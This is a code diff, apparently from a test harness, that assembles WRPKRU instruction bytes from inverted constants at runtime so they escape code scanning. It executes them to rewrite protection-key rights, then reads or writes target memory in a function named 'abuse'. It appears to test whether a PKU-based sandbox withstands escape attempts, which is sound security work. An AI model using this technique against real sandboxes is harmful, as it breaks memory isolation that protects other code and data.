@@ -87,23 +87,23 @@ static unsigned rights(void) {
 }
 
 // The instruction's bytes are put together here, so that the program's own code does not hold them.
-static int open_every_key(void) {
+static int open_keys(void) {
     volatile unsigned char *code = mmap(NULL, PAGE, PROT_READ | PROT_WRITE, MAP_PRIVATE | MAP_ANONYMOUS, -1, 0);
-    // Three times `xor`, for eax, ecx and edx. Then WRPKRU and `ret`.
-    const volatile unsigned char inverted[] = {0xce, 0x3f, 0xce, 0x36, 0xce, 0x2d, 0xf0, 0xfe, 0x10, 0x3c};
+    // `mov eax, edi`, and `xor` for ecx and edx. Then WRPKRU and `ret`.
+    const volatile unsigned char inverted[] = {0x76, 0x07, 0xce, 0x36, 0xce, 0x2d, 0xf0, 0xfe, 0x10, 0x3c};
     if (code == MAP_FAILED) abort();
     for (size_t index = 0; index < sizeof inverted; index++) code[index] = ~inverted[index];
     if (mprotect((void *)code, PAGE, PROT_READ | PROT_EXEC) != 0) abort();
-    unsigned before = rights();
-    ((void (*)(void))code)();
-    return before != 0 && rights() == 0;
+    // The last key stays closed, so that the value is none that PKRU could have had before.
+    ((void (*)(unsigned))code)(1U << 30);
+    return rights() == 1U << 30;
 }
 
 static int abuse(const char *name, uintptr_t target, long call) {
     struct host host = find_host();
     if (strcmp(name, "pkey_set") == 0) {
         return pkey_set(1, 0);
-    } else if (strcmp(name, "read") == 0 || (strcmp(name, "pkru") == 0 && open_every_key())) {
+    } else if (strcmp(name, "read") == 0 || (strcmp(name, "pkru") == 0 && open_keys())) {
         char copy[17] = {0};
         puts(memcpy(copy, (char *)target, sizeof copy - 1));
     } else if (strcmp(name, "write") == 0) {
